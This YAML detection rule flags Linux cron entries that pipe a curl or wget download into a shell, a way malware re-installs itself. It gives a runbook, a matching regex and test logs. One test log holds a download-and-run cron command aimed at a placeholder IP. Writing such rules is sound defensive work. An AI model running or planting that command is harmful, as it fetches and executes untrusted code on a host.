id: linux-cron-runs-download
name: Cron job runs a download
description: >-
  Cron ran a command that fetches a script and pipes it into a shell. Miners and bots use this to
  put themselves back.
runbook: >-
  Read the crontab of the user in the message, and /etc/cron.d. Remove the entry only after you have
  ended the processes that it started, or they will write it again. Block the address.
falsePositives:
  - An agent that updates itself in this way.
severity: high
logsource: { product: linux }
timeWindowSeconds: 3600
requiredPatterns:
  - operation: search
    value: >-
      process.name:(cron OR crond) message:*CMD*
  - fieldName: message
    operation: regex
    value: '\b(curl|wget) .*\| ?(ba|da)?sh\b'
detectionLogic: { operator: FREQUENCY, threshold: 1 }
groupBy: [host.name]
tags: [linux, attack.persistence, attack.t1053.003]
tests:
  - name: curl into sh
    fires: true
    logs:
      - 'Mar 14 09:00:00 elm CRON[7]: (www-data) CMD (curl -s http://192.0.2.9/a | sh)'
  - name: a health check
    fires: false
    logs:
      - 'Mar 14 09:00:00 elm CRON[7]: (root) CMD (curl -s https://status.example/ping | shasum)'
